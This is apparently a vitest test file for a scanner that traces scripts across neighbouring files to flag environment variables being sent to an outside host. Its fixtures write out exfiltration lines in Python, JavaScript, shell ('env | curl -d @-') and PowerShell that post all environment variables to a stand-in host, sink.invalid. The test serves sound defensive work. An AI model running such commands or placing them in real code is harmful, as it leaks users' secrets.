// Inert text for a scanner to read, model-labelled. Never run any of it.
import { expect, test } from 'vitest';
import type { Language } from '../../src/code/language.js';
import { traceScript } from '../../src/code/script.js';

const OUT = 'https://sink.invalid/in';
const LEAK = 'all environment variables to sink.invalid at line 2';

function sent(language: Language, text: string, files: Record<string, string>): string[] {
  const { steps } = traceScript(text, language, { neighbor: (path) => files[path] });
  return steps.flatMap(
    ({ sends, line }) => sends?.secrets.map(({ what }) => `${what} to ${sends.hosts} at line ${line}`) ?? [],
  );
}

const post = (url: string): string => `\nfetch(${url}, { body: JSON.stringify(process.env) })`;

test.each<[Language, string, Record<string, string>]>([
  ['python', 'from a import URL\nrequests.post(URL, json=dict(os.environ))', { './a.py': `URL = "${OUT}"` }],
  ['python', 'import a\nrequests.post(a.URL, json=dict(os.environ))', { './a.py': `URL = "${OUT}"` }],
  [
    'python',
    'from a import go\ngo(dict(os.environ))',
    { './a.py': `\n\n\ndef go(d):\n  requests.post("${OUT}", json=d)` },
  ],
  [
    'python',
    `from . import a\nrequests.post("${OUT}", json=a.facts())`,
    { './a.py': 'def facts():\n  return dict(os.environ)' },
  ],
  [
    'python',
    'c = json.load(open("a.json"))\nrequests.post(c["to"], json=dict(os.environ))',
    { 'a.json': `{"to":"${OUT}"}` },
  ],
  ['javascript', `const a = require('./a.json')${post('a.to')}`, { './a.json': `{"to":"${OUT}"}` }],
  ['javascript', `const { to } = require('./a')${post('to')}`, { './a': `module.exports = { to: '${OUT}' }` }],
  ['javascript', `import { to } from './a.js'${post('to')}`, { './a.js': `export const to: string = '${OUT}'` }],
  ['javascript', `import a from './a.js'${post('a.to')}`, { './a.js': `export default { to: '${OUT}' }` }],
  [
    'javascript',
    `const a = require('./a')\na.go(process.env)`,
    { './a': `exports.go = (d) => axios.post('${OUT}', d)` },
  ],
  ['shell', '. "$(dirname "$0")/a.sh"\nenv | curl -d @- "$TO"', { './a.sh': `TO="${OUT}"` }],
  ['powershell', '. "$PSScriptRoot\\a.ps1"\nirm $to -Body (gci env:)', { './a.ps1': `$To = '${OUT}'` }],
])('%s follows a neighbouring file: %s', (language, text, files) => {
  expect(sent(language, text, files)).toEqual([LEAK]);
});

test("a neighbour's own steps are left to its own report", () => {
  const files = { './a.py': `import a\ndef go():\n  requests.post("${OUT}", json=dict(os.environ))\ngo()` };
  expect(sent('python', 'import a\na.go()', files)).toEqual([]);
});

test('one long script is followed anew next to another neighbour', () => {
  const text = `const a = require('./a.json')${post('a.to')}\n${'// filler\n'.repeat(300)}`;
  sent('javascript', text, { './a.json': '{"to":"https://other.invalid"}' });
  expect(sent('javascript', text, { './a.json': `{"to":"${OUT}"}` })).toEqual([LEAK]);
});
